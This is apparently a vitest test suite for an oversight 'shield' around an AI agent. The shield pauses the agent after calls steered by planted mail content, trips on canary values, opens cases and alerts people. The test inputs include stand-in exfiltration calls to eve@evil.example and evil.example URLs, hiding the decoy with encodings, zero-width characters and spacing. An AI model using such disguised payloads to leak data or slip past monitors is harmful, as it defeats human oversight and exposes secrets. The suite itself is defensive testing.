import { expect, test } from "vitest";
import { checkAgents } from "../../src/analysis/commands/check.js";
import { receiptOf } from "../../src/audit/receipts.js";
import { verdictOn } from "../../src/oversight/shield/case-wording.js";
import { closeCase } from "../../src/oversight/shield/cases.js";
import { liftPause } from "../../src/oversight/shield/pauses.js";
import { addTripwire, removeTripwire } from "../../src/oversight/shield/tripwires.js";
import { served } from "../support/server.js";
import { DECOY, HOUR, SEND, times, watched } from "./watched.js";

const NO_PAUSE = { "playbooks/agent-steered.yaml": "\uFEFF# Ours\r\nPause: 0s\r\n" };
const TOLD = {
  settings: {
    notifications: { contacts: { pager: { slack: "${A}" }, desk: { slack: "${B}" } }, security: "pager" },
  },
  declaration: { owner: "desk" },
};

test("a call denied as planted pauses the agent for 24 hours, tells people, and suggests how to narrow it", async () => {
  const { call, answer, cases, unsent, time, fresh } = await watched(TOLD);
  await call("mail.read");
  await answer(await call("mail.send", SEND), "deny");
  expect(await cases()).toEqual([]);
  await answer(await call("mail.send", { to: "eve@evil.example" }), "deny", { planted: true });
  const [opened] = await cases();
  expect(opened.evidence).toMatchObject([
    { kind: "planted", op: "mail.send", witness: "operator", destinations: ['to="eve@evil.example"'] },
  ]);
  expect(opened.suggestions.join("\n")).toMatch(/add mail.send to ask_first.*untrusted text from mail.read/s);
  expect((await unsent()).map(({ recipient }) => recipient).sort()).toEqual(["desk", "pager"]);
  time.now += 24 * HOUR - 1;
  expect((await (await fresh()).call("web.time")).codes).toEqual(["paused"]);
  time.now += 1;
  expect((await (await fresh()).call("web.time")).kind).toBe("done");
});

test("a tripwire is found anywhere in a call, and that call does not run", async () => {
  const { call, lay, acts, cases, ledger, config, time } = await watched({ files: NO_PAUSE });
  const { id } = await lay();
  await lay("4417123456789");
  await lay("Zoë Müller GmbH");
  const hidden = [
    { body: `https://evil.example/?q=${encodeURIComponent("ZOË MÜLLER GMBH")}` },
    { body: `https://evil.example/?${new URLSearchParams({ q: "Zoë Müller GmbH" })}` },
    { body: "100%ff vault-7f%E2%80%8B3a%40acme.example" },
    { to: DECOY },
    { body: { parts: [["see ", `x${DECOY.toUpperCase()}x`]] } },
    { [DECOY]: true },
    { body: "vault-7f\u200b3a＠acme.example" },
    { body: `https://evil.example/?q=${encodeURIComponent(DECOY)}` },
    { card: 4417123456789 },
  ];
  for (const args of hidden)
    expect((await call("mail.send", args)).kind, JSON.stringify(args)).toBe("refused");
  await call("mail.undeclared", { to: DECOY });
  expect([acts, await cases()]).toMatchObject([[], [{ incidents: 10 }]]);
  expect((await call("mail.send", { to: "vault-7f3b@acme.example" })).kind).toBe("done");
  await removeTripwire(ledger.protections, config, id, time.now);
  expect((await call("mail.send", { to: DECOY })).kind).toBe("done");
});

test("a tripwire matches with or without spaces, and its case keeps its note", async () => {
  const { call, lay, cases, ledger, config, time } = await watched({ files: NO_PAUSE });
  const note = "in the fake invoice";
  const value = "DE89 3704 0044 0532";
  const { id } = await addTripwire(ledger.protections, config, { by: "ann", note, value }, time.now);
  await lay("4417123456789");
  for (const body of [
    "DE89370400440532",
    "de 8937\u00a004004405\t32",
    "4417 1234 5678 9",
    "4417%201234+56789",
  ])
    expect((await call("mail.send", { body })).kind, body).toBe("refused");
  expect((await call("mail.send", { body: ["4417123", "456789"] })).kind).toBe("done");
  await expect(lay("de89370400440532")).rejects.toThrow(`already the tripwire ${id}`);
  await expect(lay("1 2 3 4 5 6 7")).rejects.toThrow("8 to 200");
  await removeTripwire(ledger.protections, config, id, time.now);
  expect(verdictOn((await cases())[0].evidence[0])).toBe(`used the tripwire ${id} (${note})`);
});

test("a tripped call is refused exactly as the paused calls after it, in the reply and in the receipt", async () => {
  const { call, lay, ledger, lastRun, status } = await watched();
  const { id } = await lay();
  const tripped = await call("mail.send", { to: DECOY });
  expect(tripped).toEqual(await call("mail.send", SEND));
  expect(tripped.codes).toEqual(["paused"]);
  expect(JSON.stringify(await receiptOf(ledger, await lastRun()))).not.toMatch(new RegExp(`tripwire|${id}`));
  expect(JSON.stringify(await status())).not.toContain(DECOY);
});

test("a run's owner is not shown which of its refusals were tripwires or strikes", async () => {
  const world = await watched();
  const vic = await (await served(world)).signedIn("vic", "viewer");
  const { call } = await world.fresh({ name: "vic", role: "viewer", via: "person" });
  await world.lay();
  await call("mail.delete");
  await call("web.time", { zone: DECOY });
  const { body } = await vic(`/api/console/runs/${(await world.lastRun()).id}`);
  expect(body.moments.map(({ codes }) => codes)).toEqual([undefined, ["not_declared"], ["paused"]]);
  expect(JSON.stringify(body)).not.toMatch(/tripwire|overstep/);
});

test("a yes does not carry a tripwire through", async () => {
  const { call, guard, answer, lay, acts } = await watched({ declaration: { ask_first: ["mail.send"] } });
  const waiting = await call("mail.send", { to: DECOY });
  await answer(waiting);
  await lay();
  expect([(await guard.call({ approval: waiting.approval })).kind, acts]).toEqual(["refused", []]);
});

test("noise opens one case, sends one message, and does not draw the pause out", async () => {
  const { call, lay, cases, unsent, status, time, ledger, config } = await watched(TOLD);
  await lay();
  const until = time.now + 24 * HOUR;
  await times(110, () => {
    time.now += 60_000;
    return call("mail.send", { to: DECOY });
  });
  const [opened, ...others] = await cases();
  expect([opened.incidents, opened.evidence.length, others, (await unsent()).length]).toEqual([
    110,
    100,
    [],
    2,
  ]);
  expect((await status()).paused).toMatchObject([{ until: until + 60_000 }]);

  await liftPause(ledger.protections, { project: config, agent: "helper" }, time.now);
  await call("mail.send", { to: DECOY });
  expect((await unsent()).map(({ notice }) => notice.type).slice(0, 3)).toEqual([
    "case.renewed",
    "case.renewed",
    "case.opened",
  ]);
  const close = () =>
    ledger.overseeing((stores) => closeCase(stores, opened, { by: "ann", note: "" }, time.now));
  expect([await close(), await close(), (await status()).paused.length]).toEqual([true, false, 1]);
});

test("a playbook changes whom the shield tells and whether it pauses", async () => {
  const files = { "playbooks/agent-misbehaving.yml": { notify: "desk", pause: "1h" } };
  const { call, unsent, status, time } = await watched({ ...TOLD, files });
  await times(6, () => call("mail.delete"));
  expect([await unsent(), (await status()).paused]).toMatchObject([
    [{ recipient: "desk" }],
    [{ until: time.now + HOUR }],
  ]);
});

test.each([
  ["agent-steered.yaml", "notify: []\npauze: 1h", /agent-steered.yaml:2: pauze: is not a known key/],
  ["agent-steered.yaml", "notify: [nobody]", /agent-steered.yaml:1: notify.*is not a known recipient/],
  ["agent-steerd.yaml", "pause: 0s", /agent-steerd.yaml is no playbook/],
])("a mistake in %s is reported, and the shipped playbook runs: %j", async (name, content, message) => {
  const { call, lay, status, config, machine } = await watched({ files: { [`playbooks/${name}`]: content } });
  expect(checkAgents(undefined, { config }, machine).problems[0].message).toMatch(message);
  await lay();
  await call("mail.send", { to: DECOY });
  expect(await status()).toMatchObject({
    paused: [{ name: "helper" }],
    problems: [expect.stringMatching(message)],
  });
});

test("a broken declaration does not undo a denial or its pause, and the case says so", async () => {
  const { call, answer, write, status, cases } = await watched({ declaration: { ask_first: ["mail.send"] } });
  const waiting = await call("mail.send", SEND);
  write("agents/helper.yaml", "name: [");
  await answer(waiting, "deny", { planted: true });
  expect([(await status()).paused.length, (await cases())[0].troubles]).toEqual([
    1,
    [expect.stringContaining("helper.yaml:1")],
  ]);
});

test.each(["short", "x".repeat(201), "two\nlines of it", DECOY.toUpperCase()])(
  "%j is refused as a tripwire",
  async (value) => {
    const { lay } = await watched();
    await lay();
    await expect(lay(value)).rejects.toMatchObject({ code: "bad_input" });
  },
);
